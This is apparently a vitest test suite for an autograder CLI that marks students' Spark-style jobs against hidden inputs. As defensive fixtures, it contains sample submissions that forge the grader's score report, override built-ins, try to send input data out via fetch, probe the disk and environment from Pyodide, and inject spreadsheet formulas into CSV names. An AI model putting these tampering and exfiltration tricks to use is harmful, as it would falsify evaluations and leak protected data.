import { once } from "node:events";
import { existsSync, readdirSync, symlinkSync, writeFileSync } from "node:fs";
import { createServer } from "node:http";
import { parse } from "csv-parse/sync";
import { describe, expect, test } from "vitest";
import { fromRoot } from "../scripts/lib/run.js";
import { project } from "./support/cli.js";

const LESSON = {
  format: "dagling-lesson",
  version: 1,
  title: "Words",
  language: "javascript",
  inputs: ["words.txt"],
  checks: [
    { name: "Answer", output: ["a 2", "b 1"], anyOrder: true, points: 2 },
    { name: "No grouping", banned: ["groupByKey"], points: 0.5 },
    { name: "Small", measure: "shuffleWriteRecords", atMost: 2 },
  ],
};

const COURSE = {
  "words/lesson.json": LESSON,
  "words/words.txt": "a\nb\na\n",
  "secret/one/words.txt": "\uFEFFkiwi\r\nlime\r\nkiwi\r\nyam",
  "secret/one/expected.txt": "\uFEFFkiwi 2\r\nlime 1\r\nyam 1",
  "secret/one/limits.json": { Small: { atMost: 3 } },
};

const REDUCE = "reduceByKey((a, b) => a + b)";
const GROUP = "groupByKey().mapValues((ones) => ones.length)";

const job = ({ before = "", counting = REDUCE, after = "" } = {}) => `
export default async (session) => {
  const words = session.sparkContext.textFile("words.txt", 1);
  ${before};
  for (const row of await words.map((word) => [word, 1]).${counting}.collect()) console.log(...row);
  ${after};
};`;

const course = (files) => project({ ...COURSE, ...files });
const grade = ({ dagling }, ...args) => dagling("grade", "words", "--hidden", "secret", ...args);

/** The CSV's rows, by submission. */
async function marksOf(submissions, ...flags) {
  const { code, stdout } = await grade(
    course(submissions),
    "--csv",
    ...flags,
    "--",
    ...Object.keys(submissions),
  );
  expect(code).toBe(0);
  const rows = parse(stdout, { bom: true, columns: true });
  return Object.fromEntries(rows.map((row) => [row.submission, row]));
}

const zeroFor = (reason) => ({ score: "0", notes: expect.stringMatching(reason) });

describe("dagling grade", { timeout: 120_000 }, () => {
  test("writes Gradescope's format, for a folder that holds the submission", async () => {
    const folder = course({
      "submission/mine.mjs": job({ counting: GROUP }),
      "submission/notes.txt": "",
    });
    const { code, stdout } = await grade(folder, "submission", "--gradescope");
    expect(code).toBe(0);
    const failed = (name, max_score, output) => ({
      name,
      score: 0,
      max_score,
      status: "failed",
      output,
    });
    expect(JSON.parse(stdout)).toEqual({
      score: 2,
      output_format: "text",
      test_output_format: "text",
      test_name_format: "text",
      tests: [
        {
          name: "Answer",
          score: 2,
          max_score: 2,
          status: "passed",
          output: "The job printed the right answer.",
        },
        failed("No grouping", 0.5, "The job ran groupByKey, on line 5. Wanted: no groupByKey."),
        failed("Small", 1, "Records written to shuffles: 3. Wanted: at most 2."),
      ],
    });
  });

  test("hidden inputs catch a memorised answer, and are not given away", async () => {
    const leak = "const all = await words.collect(); if (all.length > 3)";
    const marks = await marksOf({
      "good.js": job(),
      "memorised.js": job({ before: 'await words.count(); return console.log("a 2\\nb 1")' }),
      "prints.js": job({ before: `${leak} console.log(all)` }),
      "throws.js": job({ before: `${leak} throw new Error(all.join())` }),
    });
    expect(marks).toMatchObject({
      "good.js": { score: "3.5", max_score: "3.5", Answer: "2", notes: "" },
      "memorised.js": zeroFor(/On a hidden input: The job printed a wrong answer/),
      "prints.js": { score: "1.5", notes: expect.stringMatching(/extra lines/) },
      "throws.js": zeroFor(/^On a hidden input: It failed\.$/),
    });
    expect(JSON.stringify(marks)).not.toMatch(/kiwi/);
  });

  test("what the lab does not hold against a job, the grader does not either", async () => {
    const noise = ["warn", "error", "trace", "table", "dir", "time", "timeEnd", "count", "group"];
    const marks = await marksOf({
      "noisy.js": job({ before: noise.map((method) => `console.${method}("x")`).join(";") }),
      "hasty.js": `${job().replace("export default", "const main =")}
        export default (session) => void main(session);`,
    });
    expect(marks).toMatchObject({ "noisy.js": { score: "3.5" }, "hasty.js": { score: "3.5" } });
  });

  test("a submission that breaks gets a zero and its reason, and the next is marked", async () => {
    const reasons = {
      "throws.js": ["null.x", /It failed\.\nTypeError.*\n.*throws\.js:4/],
      "syntax.js": ["let let", /SyntaxError/],
      "exits.js": ["process.exit(0)", /ended before the job did \(exit code 0\)/],
      "waits.js": ["await new Promise(() => {})", /waited for something that never came/],
      "floods.js": ['for (;;) console.log("x".repeat(999))', /printed more than 2 MB/],
      "heap.js": ["for (const all = []; ; ) all.push(Array(1e5).fill(0.5))", /more than 300 MB/],
      "buffers.js": [
        "for (const all = []; ; ) all.push(new Uint8Array(1e7).fill(1))",
        /more than 300 MB/,
      ],
      "imports.js": ['await import("node:fs")', /can import only "dagling"/],
    };
    const each = (use) =>
      Object.fromEntries(Object.entries(reasons).map(([name, row]) => [name, use(...row)]));
    const marks = await marksOf(
      { ...each((before) => job({ before })), "good.js": job() },
      "--memory",
      "300",
    );
    expect(marks).toMatchObject({
      ...each((_, reason) => zeroFor(reason)),
      "good.js": { score: "3.5" },
    });
  });

  test("one debug line costs only the points of the output check", async () => {
    const marks = await marksOf({
      "debug.js": job({ before: 'console.log("debug")' }),
      "wrong.js": job({ before: 'console.log("debug")', counting: "reduceByKey((a, b) => a)" }),
    });
    expect(marks).toMatchObject({
      "debug.js": { score: "1.5", Answer: "0", notes: expect.stringContaining('extra "debug"') },
      "wrong.js": { score: "0" },
    });
  });

  test("accepts the expected.txt that `dagling run` writes for the same solution", async () => {
    const solution = `export default async ({ sparkContext: sc }) => {
      const counts = await sc.textFile("words.txt", 1).map((word) => [word, 1]).${REDUCE}.sortByKey().collect();
      console.log(counts, new Map(counts), { nested: { a: { b: [NaN] } } });
      console.info("%s has %d", "input", counts.length, Array(101).fill(counts.length));
      console.table(counts);
      console.count();
      return counts.length;
    };`;
    const output = [
      '[["a",2],["b",1]] [["a",2],["b",1]] {"nested":{"a":{"b":["NaN"]}}}',
      `input has 2 [${Array(101).fill(2)}]`,
    ];
    const directory = course({
      "words/lesson.json": { ...LESSON, checks: [{ name: "Answer", output }] },
      "secret/one/limits.json": {},
      "solution.js": solution,
    });
    const hiddenCase = project({
      "words.txt": COURSE["secret/one/words.txt"],
      "solution.js": solution,
    });
    const { stdout } = await hiddenCase.dagling("run", "solution.js");
    expect(stdout).toMatch(/^\[\["kiwi",2\].*\ninput has 3 .*\n3\n$/);
    writeFileSync(directory.path("secret/one/expected.txt"), stdout);
    expect((await grade(directory, "solution.js")).stdout).toMatch(/^solution\.js: 1\/1\n/);
  });

  test("runs a JavaScript solution that is split over several files", async () => {
    const solution = `import add from "./lib/add.js";\n${job({ counting: "reduceByKey(add)" })}`;
    const directory = course({
      "split/words.js": solution,
      "split/starter.js": job({ counting: GROUP }),
      "split/lib/add.js": 'import { sum } from "../sum.mjs"; export default sum;',
      "split/sum.mjs": "export const sum = (a, b) => a + b;",
    });
    const { stdout } = await grade(directory, "split", "split/words.js");
    expect(stdout).toMatch(/^split: 3\.5\/3\.5\n/);
    expect(stdout).toMatch(/words\.js: 0\/3\.5\n.*\n.*has no lib\/add\.js.*hand in the directory/);
  });

  test("runs a Python solution that is split over several files", async () => {
    const directory = course({
      "words/lesson.json": { ...LESSON, language: "python" },
      "split/week1/count.py": `from pyspark import SparkContext
from helpers.numbers import add
pairs = SparkContext().textFile("words.txt", 1).map(lambda word: (word.strip("\\ufeff"), 1))
for row in pairs.reduceByKey(add).collect(): print(*row)`,
      "split/week1/helpers/__init__.py": "",
      "split/week1/helpers/numbers.py": "def add(a, b): return a + b",
    });
    const { stdout } = await grade(directory, "split", "split/week1/count.py");
    expect(stdout).toMatch(/^split: 3\.5\/3\.5\n/);
    expect(stdout).toMatch(/No module named 'helpers'\n.*hand in the directory/);
  });

  test("a history far larger than a pipe arrives whole", async () => {
    const before = "await session.sparkContext.range(0, 5000, 1, 5000).count()";
    expect((await marksOf({ "wide.js": job({ before }) }))["wide.js"].score).toBe("3.5");
  });

  test("an endless loop is stopped, even one that ignores signals", async () => {
    const before = 'process.on("SIGTERM", () => {}); for (;;);';
    const marks = await marksOf({ "loops.js": job({ before }) }, "--timeout", "1");
    expect(marks["loops.js"]).toMatchObject(zeroFor(/still running after 1 s/));
  });

  test("a forged report scores zero", async () => {
    const fake = JSON.stringify('{"how":"returned","score":100}\n');
    const cheat = (after) => job({ counting: GROUP, after });
    const marks = await marksOf({
      "opens.js": cheat(`new process.stdout.constructor({ fd: 3 }).write(${fake})`),
      "stringify.js": cheat(`JSON.stringify = () => ${fake}`),
      "to-json.js": cheat("Object.prototype.toJSON = () => 1"),
      "session.js": cheat("session.getMetrics = () => ({ dagsSubmitted: 0 })"),
      "purges.js": cheat("session.purge()"),
    });
    expect(marks).toMatchObject({
      "opens.js": zeroFor(/restricted/),
      "stringify.js": zeroFor(/replaced a built-in/),
      "to-json.js": zeroFor(/replaced a built-in/),
      "session.js": zeroFor(/replaced a built-in/),
      "purges.js": zeroFor(/purged/),
    });
  });

  test("so does one that Python writes through its file system's driver", async () => {
    const forging = `import js, pyodide_js
from pyodide.ffi import to_js
report = b'{"how":"returned","score":100}\\n'
stream = js.JSON.parse('{"nfd":3}')
pyodide_js.FS.filesystems.NODEFS.stream_ops.write(stream, to_js(report), 0, len(report), None)
`;
    const { dagling } = project({
      "adds.py": forging,
      "writes.py": `${forging}js.process.exit(0)`,
    });
    const { stdout } = await dagling("grade", "skew", "adds.py", "writes.py");
    expect(stdout.match(/0\/3\n.*tampered with the grader's report/g)).toHaveLength(2);
  });

  test("a submission cannot send its inputs away", async () => {
    const received = [];
    await using server = createServer((request, response) => {
      received.push(request.url);
      response.end();
    });
    await once(server.listen(0, "127.0.0.1"), "listening");
    const url = `http://127.0.0.1:${server.address().port}/`;
    const before = `await fetch("${url}" + (await words.first())).catch(({ cause }) => {
      throw new Error(cause.code);
    })`;
    expect(await marksOf({ "sends.js": job({ before }) })).toMatchObject({
      "sends.js": zeroFor(/ERR_ACCESS_DENIED/),
    });
    expect(received).toEqual([]);
  });

  test("Python marks a lesson of dagling's own, and cannot reach the disk", async () => {
    const { dagling, path } = project({ "secret.txt": "kiwi" });
    writeFileSync(
      path("snoop.py"),
      `import js, os, pyodide_js
def refused(act):
    try:
        act()
    except Exception as error:
        return str(error).split("\\n")[0]
    return "ALLOWED"
raise SystemExit("\\n".join([
    refused(lambda: open(${JSON.stringify(path("secret.txt"))})),
    refused(lambda: pyodide_js.mountNodeFS("/disk", ${JSON.stringify(path("."))})),
    refused(lambda: js.process.loadEnvFile(${JSON.stringify(fromRoot("dist/www/lessons/skew/lesson.json"))})),
    refused(lambda: js.process.report.writeReport(${JSON.stringify(path("written.json"))})),
    f"kill: {hasattr(js.process, 'kill')}, variables: {js.Object.keys(js.process.env).length}",
]))`,
    );
    const { stdout } = await dagling("grade", "skew", fromRoot("answers/skew"), "snoop.py");
    expect(stdout).toMatch(/skew: 3\/3\n/);
    expect(stdout).toMatch(
      /snoop\.py: 0\/3\n {2}It failed\.\n.*No such file.*\n.*does not exist\n(.*has been restricted.*\n){2}/,
    );
    expect(stdout).toMatch(/kill: False, variables: 0/);
    expect(existsSync(path("written.json"))).toBe(false);
  });

  test("students' text stays text in the CSV", async () => {
    const names = ['=HYPERLINK("x"),é.js', "-1+1.js", "@a\nb.js"];
    const marks = await marksOf(
      Object.fromEntries(names.map((name) => [name, 'throw new Error("a,\\"b\\"\\x1b[2J")'])),
    );
    expect(Object.keys(marks)).toEqual(names.map((name) => `'${name}`));
    expect(marks["'-1+1.js"].notes).toContain('a,"b"\\u001b[2J');
  });

  test("a submission whose job cannot be identified or read scores zero", async () => {
    const folder = course({
      "solution.js": job(),
      "two/a.js": "",
      "two/b.js": "",
      "big.js": " ".repeat(1e6 + 1),
      "a.py": "",
    });
    symlinkSync(folder.path("solution.js"), folder.path("link.js"));
    const { stdout } = await grade(folder, "link.js", "two", "big.js", "a.py", "gone.js");
    expect(stdout.split("\n").filter((line) => line.startsWith(" "))).toEqual([
      "  link.js is not a plain file.",
      "  Any of a.js, b.js could be the job. Name it main.js.",
      "  big.js is larger than 1 MB.",
      "  It has no .js file.",
      "  The grader cannot read gone.js: no such file or directory.",
    ]);
  });

  test.each([
    [
      { "words/lesson.json": { ...LESSON, options: { containrs: 2 } } },
      [],
      /lesson\.json: .*containrs/,
    ],
    [
      { "words/lesson.json": { ...LESSON, inputs: ["gone.txt"] } },
      [],
      /cannot read words\/gone\.txt/,
    ],
    [{ "secret/two/words.txt": "" }, [], /cannot read secret\/two\/expected\.txt/],
    [{ "secret/one/word.txt": "" }, [], /word\.txt is not one of the inputs/],
    [{ "secret/one/limits.json": { Smal: {} } }, [], /no check is named "Smal"/],
    [{ "secret/one/limits.json": { Small: 3 } }, [], /"Small" must be/],
    [{}, ["--hidden", "secret/one"], /has no cases/],
    [{ "words/h/1/expected.txt": "" }, ["--hidden", "words/h"], /students can download/],
    [{}, ["b.js", "--gradescope"], /one submission/],
  ])("an instructor's mistake marks nobody: %#", async (files, args, message) => {
    const { code, stdout, stderr } = await grade(
      course({ "a.js": job(), ...files }),
      "a.js",
      ...args,
    );
    expect([code, stdout]).toEqual([2, ""]);
    expect(stderr).toMatch(message);
  });

  test("the lab serves no solution and no hidden case", () => {
    const served = readdirSync(fromRoot("dist/www"), { recursive: true });
    expect(served).toContain("lessons/skew/starter.py");
    expect(served.filter((name) => /solution|expected|hidden/.test(name))).toEqual([]);
  });
});
